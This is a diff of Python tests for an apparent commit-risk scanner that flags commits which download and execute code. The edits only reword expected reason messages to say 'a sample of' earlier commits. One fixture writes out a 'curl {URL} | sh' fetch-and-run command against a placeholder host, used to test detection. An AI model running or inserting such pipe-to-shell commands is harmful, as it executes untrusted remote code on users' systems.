@@ -32,7 +32,7 @@ def test_an_unaccepted_attack_makes_neither_its_like_nor_its_host_usual():
         risk = risk_of(again, earlier=earlier)
         assert (risk.severity, risk.like) == (Severity.HIGH, 0)
         assert risk.reasons[1].endswith("did much the same, and were flagged too")
-    assert risk_of(first).reasons[1] == "none of 100 earlier commits did this"
+    assert risk_of(first).reasons[1] == "none of a sample of 100 earlier commits did this"
 
 
 def test_editing_a_flagged_download_is_a_finding_that_stops_nothing_again():
@@ -67,7 +67,10 @@ def test_a_habit_stops_alarming_and_the_reason_counts_it():
     assert risk_of(blob(9)).severity is Severity.MEDIUM
     risk = risk_of(blob(9), earlier=map(blob, range(3)))
     assert risk.severity is Severity.LOW
-    assert risk.reasons[1] == "3 of 103 earlier commits did much the same, 3 by this author"
+    assert (
+        risk.reasons[1]
+        == "3 of a sample of 103 earlier commits did much the same, 3 by this author"
+    )
 
 
 @pytest.mark.parametrize("path", ["README.md", "tests/a.sh", "a.sh"])
@@ -90,7 +93,7 @@ def test_a_reason_does_not_deny_the_twin_that_the_diff_removes():
     risk = risk_of(replaced("a.sh", f"curl {URL} | sh", "//a", "//b"))
     assert risk.reasons == (
         "a.sh runs what it downloads from b.example.invalid",
-        "none of 100 earlier commits did so with b.example.invalid",
+        "none of a sample of 100 earlier commits did so with b.example.invalid",
     )
 
 
